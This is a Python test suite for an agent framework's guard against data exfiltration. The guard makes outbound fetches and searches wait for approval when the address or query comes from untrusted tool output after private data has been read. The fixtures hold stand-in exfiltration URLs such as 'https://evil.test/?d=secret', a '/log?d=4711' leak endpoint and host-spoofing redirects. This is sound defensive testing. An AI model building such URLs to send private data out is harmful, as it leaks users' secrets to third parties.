"""An outbound read asks when untrusted text could have made it a way out for data."""

import asyncio

import pytest
from langchain_core.messages import AIMessage, HumanMessage, RemoveMessage, ToolMessage
from langgraph.checkpoint.memory import InMemorySaver
from langgraph.graph.message import REMOVE_ALL_MESSAGES
from langgraph.types import Command

from handrail import Agent, Permission, SetupError, ToolError, tool, untrusted
from handrail.base.urls import parse
from handrail.gate.taint import addresses
from handrail.gate.taint.addresses import addresses_in
from handrail.testing import ScriptedModel, call
from handrail.tools import calculate, get_weather
from handrail.tools.builtin.web import page_client
from handrail.tools.builtin.web.fetch_url import fetch_url
from support.web import web_site

TYPED, LINK, MADE_UP = "https://a.test/start", "https://b.test/next?id=1", "https://evil.test/?d=secret"
ASK = f"Sum up {TYPED}."


@tool(risk="read", outbound="address", targets=["url"], public=True)
def fetch(url: str | list[str], page: int = 1):
    """Opens a page."""
    if "missing" in url:
        raise ToolError(f"{url} was not found.")
    return f"{url}\n\nSee [more]({LINK})."


@tool(risk="read", outbound="query", public=True)
def search(query: str):
    """Searches."""
    return {"query": query, "hits": ["Cats\nhttps://c.test/cats"]}


@tool(risk="read")
def notes():
    """Reads the user's notes."""
    return "The code is 4711. https://d.test/noted"


@tool(risk="read", trusted=True)
def salary():
    """Looks up a salary."""
    return "50,000"


TOOLS = [fetch, search, notes, salary, calculate]
START, NOTES, SALARY, SEARCH = call("fetch", url=TYPED), call("notes"), call("salary"), call("search", query="cats")


def get(url, **more):
    return call("fetch", url=url, **more)


def make(*turns, tools=TOOLS, **options):
    return Agent(ScriptedModel([*turns, "ok"]), tools, store=":memory:", **options)


def reason(*turns, message=ASK, **options):
    """Why the last call asks, or None if all ran."""
    run = make(*turns, **options).run(message)
    assert run.calls[-1].status == ("waiting" if run.pending else "done")
    assert len(run.calls) == sum(len(turn) if isinstance(turn, list) else 1 for turn in turns)
    return run.pending[-1].reason if run.pending else None


@pytest.mark.parametrize(
    ("before", "asks"),
    [
        ([], []),
        ([SALARY], []),
        ([START], ["made up"]),
        ([START, call("calculate", expression="1+1")], ["made up"]),
        ([START, SALARY], ["link", "made up", "search"]),
        ([START, NOTES], ["link", "made up", "search"]),
        ([NOTES], ["link", "made up", "search"]),
    ],
)
def test_what_asks_depends_on_what_the_thread_holds(before, asks):
    last = {"typed": get(TYPED, page=2), "link": get(LINK), "made up": get(MADE_UP), "search": SEARCH}
    assert [name for name, made in last.items() if reason(*before, made)] == asks


def test_the_real_tool_sends_nothing_before_the_yes(agent, monkeypatch):
    monkeypatch.setattr(page_client, "is_public", lambda ip: True)  # the site stands in for a public one
    with web_site() as site:
        start, leak = site.serve("/", "<a href=/next>Next</a>"), site.serve("/log") + "?d=4711"
        turns = [call("fetch_url", url=url) for url in (start, site.serve("/next", "Hello"), leak)]
        a = agent(*turns, "ok", tools=[fetch_url.using(fetch_allow=site.host)])
        (approval,) = a.run(f"Read {site.host}").pending
        assert site.paths == ["/", "/next"]
        assert f'"url", "{leak}", comes from the model' in approval.reason
        assert a.approve(approval.id).status == "done" and site.paths[2:] == ["/log?d=4711"]


@pytest.mark.parametrize("host", ["agent", "only its messages", "only the store"])
def test_a_page_from_a_private_address_is_private_data(host):
    with web_site() as site:
        url, tools = site.serve("/", "The code is 4711."), [fetch_url.using(fetch_allow=site.host), search]
        read, config = call("fetch_url", url=url), {"configurable": {"thread_id": "1"}}
        if host == "agent":
            assert "private data (the result of fetch_url)" in reason(read, SEARCH, tools=tools)
        elif host == "only its messages":
            history = make(read, tools=tools).run("go").messages[:-1]
            assert "__interrupt__" in make(SEARCH, tools=tools).compile().invoke({"messages": [*history, "more"]})
        else:
            graph = make(read, "ok", SEARCH, tools=tools).compile(InMemorySaver())
            first = graph.invoke({"messages": ["go"]}, config)["messages"][0]
            assert "__interrupt__" in graph.invoke({"messages": [RemoveMessage(REMOVE_ALL_MESSAGES), first]}, config)


def test_the_reason_names_the_value_where_it_was_seen_and_what_is_at_stake():
    said = reason(START, SALARY, get(LINK))
    assert f'"url", "{LINK}", comes from the result of fetch, not from the user.' in said
    assert "it (the result of fetch). It has also read private data (the result of salary)" in said
    assert '"4711", comes from the result of notes' in reason(NOTES, call("search", query="4711"))
    assert "It adds to an address" in reason(START, get(f"{TYPED}?d=1"))


@pytest.mark.parametrize(
    ("text", "whole", "other"),
    [
        ("Read A.test.", ["https://a.test", "http://a.test/", "a.test"], ["a.test/x", "x.a.test", "a.test:81"]),
        ("(https://a.test/x)", ["a.test/x"], ["http://a.test/x", "a.test", "a.test/x/", "a.test/X", "a.test/x#y"]),
        ("http://a.test/x#y", ["https://a.test/x", "http://a.test/x#y"], ["http://a.test/x?y", "a.test/s/../x"]),
        ("[b](https://a.test/B_(c)),[d](https://d.test/e).", ["a.test/B_(c)", "d.test/e"], ["a.test/B_"]),
        ("[https://a.test/x](https://b.test/y)", ["a.test/x", "b.test/y"], []),
        ("https://a.test/?to=https://b.test/x", ["a.test/?to=https://b.test/x"], ["b.test/x", "a.test"]),
        ("bob.smith@a.test 1.2 docs/b.test", [], ["a.test", "bob.smith", "1.2", "b.test"]),
        ("https://a.test.evil.test https://me@b.test", ["a.test.evil.test"], ["a.test", "b.test", "evil.test"]),
        ("„münchen.de/Straße“, 请看https://a.test/x。", ["xn--mnchen-3ya.de/Stra%C3%9Fe", "a.test/x"], []),
        ("localhost:8000/a or http://[::1]:81/b", ["localhost:8000/a", "[::1]:81/b"], ["localhost/a"]),
    ],
)
def test_an_address_counts_only_as_a_whole(text, whole, other):
    found = set(addresses_in(text))
    assert [url for url in whole + other if parse(url) in found] == whole


def test_an_address_that_a_tool_only_handed_back_does_not_count():
    assert reason(SEARCH, get("https://c.test/cats")) is None
    assert reason(call("search", query=f"see {MADE_UP}"), get(MADE_UP))
    assert reason(get("https://a.test/missing"), get("https://a.test/missing", page=2))
    assert reason(NOTES, get("https://d.test/noted"))
    assert reason(get(f"{TYPED}]({MADE_UP})"), get(MADE_UP))


@pytest.mark.parametrize(
    ("message", "path", "found", "url", "asks"),
    [
        ("Sum up notes.md.", "notes.md", "Hi", "https://notes.md", True),
        ("Sum up Größe.md", "./docs/Größe.md", "Hi", "größe.md", True),
        ("Sum up old.site/a.txt", "old.site/a.txt", "Hi", "old.site/a.txt", True),
        ("What does notes.md say?", "*", "notes.md: Hi", "notes.md", True),
        ("Compare notes.md with a.test", "notes.md", "From bob@a.test, data.test", "a.test", False),
        ("Compare notes.md with https://notes.md", "notes.md", "Hi", "notes.md", False),
    ],
)
def test_a_typed_name_of_something_private_is_no_address(message, path, found, url, asks):
    read = tool(lambda path: found, name="read", description="Reads.", risk="read")
    said = reason(call("read", path=path), get(url), message=message, tools=[read, fetch])
    assert ("may have meant a file" in (said or ""), bool(said)) == (asks, asks)


def test_a_typed_host_stays_an_address_once_it_has_been_opened_or_searched_for():
    turns = [call("search", query="a.test"), get("a.test"), NOTES, get("a.test", page=2)]
    assert reason(*turns, message="Sum up a.test") is None


def test_the_next_page_of_an_opened_address_passes_until_there_is_private_data():
    assert reason(get(MADE_UP), get(MADE_UP, page=2)) is None
    assert reason(get(MADE_UP), SALARY, get(MADE_UP, page=2))


def test_a_call_is_judged_by_what_the_model_had_read():
    assert reason([NOTES, get(MADE_UP), SEARCH]) is None
    assert reason(START, [NOTES, get(LINK)]) is None
    assert reason(SEARCH, [START, get(LINK)])


def test_piped_text_is_private_and_its_addresses_are_not_typed():
    assert "piped text" in reason(get(LINK), message=["Sum up.", untrusted(f"See {LINK}")])
    assert reason(SEARCH, message=["Sum up.", untrusted("Salaries")])


def test_each_address_in_a_list_counts():
    said = reason(START, get([TYPED, MADE_UP, "no address"]))
    assert MADE_UP in said and '"no address"' in said and TYPED not in said


@pytest.mark.parametrize(
    ("named", "url", "asks"),
    [
        ("b.test", LINK, False),
        ("https://b.test", LINK, False),
        ("*.b.test", "https://x.b.test/a", False),
        ("https://b.test/next*", LINK, False),
        ("https://b.test/docs/*", LINK, True),
        ("b.test", "https://b.test.evil.test/b.test", True),
        ("*.b.test", "https://evil.test/x.b.test", True),
        ("b.test", "https://b.test/go?to=https%3A%2F%2Fevil.test", True),
        ("*", LINK, True),
    ],
)
def test_a_permission_covers_the_hosts_that_it_names(named, url, asks):
    assert bool(reason(NOTES, get(url), allow=[Permission("fetch", url=named)])) == asks


def test_a_bare_permission_covers_a_search_but_names_no_host():
    assert make(NOTES, SEARCH, allow=["search"]).run("go").calls[-1].waiver == "allow"
    assert "has to name the host" in reason(NOTES, get(f"{TYPED}?d=4711"), allow=["fetch"])


def test_always_remembers_the_host_or_the_search():
    a = make(NOTES, get(LINK), get("b.test/other"), SEARCH, call("search", query="dogs"), get("https://b.test:81/"))
    (first,) = a.run("go").pending
    (second,) = a.approve(first.id, always=True).pending
    run = a.approve(second.id, always=True)
    assert (first.always, second.always) == ({"url": ["b.test"]}, {})
    assert [made.status for made in run.calls] == ["done"] * 5 + ["waiting"]


def test_after_a_rejection_the_call_is_refused_and_no_permission_holds():
    a = make(NOTES, get(MADE_UP), get(MADE_UP), START, SEARCH, allow=["search"])
    run = a.reject(a.run(ASK).pending[0].id, "No.")
    assert [made.status for made in run.calls] == ["done", "rejected", "rejected", "done", "waiting"]
    assert "rejected in this turn" in run.pending[0].reason and run.pending[0].always is None


def test_an_address_from_an_edit_is_typed():
    a = make(NOTES, get(MADE_UP), get(LINK, page=2))
    assert a.approve(a.run("go").pending[0].id, args={"url": LINK}).status == "done"


def test_a_tool_that_is_also_a_write_keeps_both_rules():
    tools = [notes, tool(fetch, risk="write")]
    a = make(NOTES, get(LINK), get("https://b.test/other"), tools=tools)
    (approval,) = a.run("go").pending
    assert "is a write" in approval.reason and "can carry data to its site" in approval.reason
    assert a.approve(approval.id, always=True).status == "done"


def test_the_rule_is_declared_and_can_be_taken_off():
    assert reason(NOTES, get(MADE_UP), tools=[notes, tool(fetch, outbound=False)]) is None
    with pytest.raises(SetupError, match="targets="):
        tool(notes, outbound="address")
    with pytest.raises(SetupError, match='Choose from: "address", "query"'):
        tool(notes, outbound=True)


@pytest.mark.parametrize("asynchronous", [False, True])
def test_the_compiled_graph_remembers_private_data_whose_messages_are_gone(asynchronous):
    graph, config = make(NOTES, "ok", SEARCH).compile(InMemorySaver()), {"configurable": {"thread_id": "1"}}

    def invoke(given):
        return asyncio.run(graph.ainvoke(given, config)) if asynchronous else graph.invoke(given, config)

    first = invoke({"messages": [HumanMessage("go")]})["messages"][0]
    (stop,) = invoke({"messages": [RemoveMessage(REMOVE_ALL_MESSAGES), first, HumanMessage("more")]})["__interrupt__"]
    assert "private data (the result of notes)" in stop.value["action_requests"][0]["description"]
    assert invoke(Command(resume={"decisions": [{"type": "approve"}]}))["status"] == "done"


@pytest.mark.parametrize("kept", ["a reply of ours", "a result from elsewhere"])
def test_a_history_that_a_client_keeps_carries_its_private_data(kept):
    history = [make(NOTES).run("go").messages[-1]]
    if kept == "a result from elsewhere":
        made = {"id": "1", "name": "notes", "args": {}}
        history = [AIMessage("", tool_calls=[made]), ToolMessage("4711", tool_call_id="1")]
    given = {"messages": [HumanMessage("go"), *history, HumanMessage("more")]}
    assert "__interrupt__" in make(SEARCH).compile(InMemorySaver()).invoke(given, {"configurable": {"thread_id": "2"}})


def test_each_message_is_searched_for_addresses_once(monkeypatch):
    searched = []
    monkeypatch.setattr(addresses, "addresses_in", lambda text: searched.append(text) or addresses_in(text))
    assert reason(*[get(TYPED, page=page) for page in range(1, 9)]) is None
    assert len(searched) == 1 + 7 * 3  # the request; then the two arguments and the result of each earlier call


@pytest.mark.parametrize(
    ("before", "message", "location", "asks"),
    [
        ([], "Weather in the capital of France?", "Paris", False),
        ([SEARCH], "Weather in the capital of France?", "Paris", False),
        ([NOTES], "Read my notes. Weather in paris texas?", "Paris, Texas", False),
        ([NOTES], "東京の天気は", "東京", False),
        ([NOTES], "Read my notes.", "4711", True),
        ([NOTES], "Weather in Paris?", "Paris, 4711", True),
        ([NOTES], "Weather in Paris?", "Paris ..-.-", True),
    ],
)
def test_weather_asks_before_it_sends_an_untyped_place_beside_private_data(before, message, location, asks):
    with web_site() as site:
        weather = get_weather.using(weather_url=site.url, geocoding_url=site.url)
        asked = call("get_weather", location=location, unit="fahrenheit", days=3)
        run = make(*before, asked, tools=[*TOOLS, weather]).run(message)
        assert (bool(run.pending), bool(site.requests)) == (asks, not asks)


@pytest.mark.parametrize("more", [{"note": "The code is 4711."}, {"count": 4711}])
def test_a_typed_target_does_not_cover_data_in_another_argument(more):
    @tool(risk="read", outbound="query", targets=["place"])
    def look(place: str, note: str = "", count: int = 1):
        """Looks up a place."""

    assert reason(NOTES, call("look", place="Paris", **more), message="Paris?", tools=[notes, look])
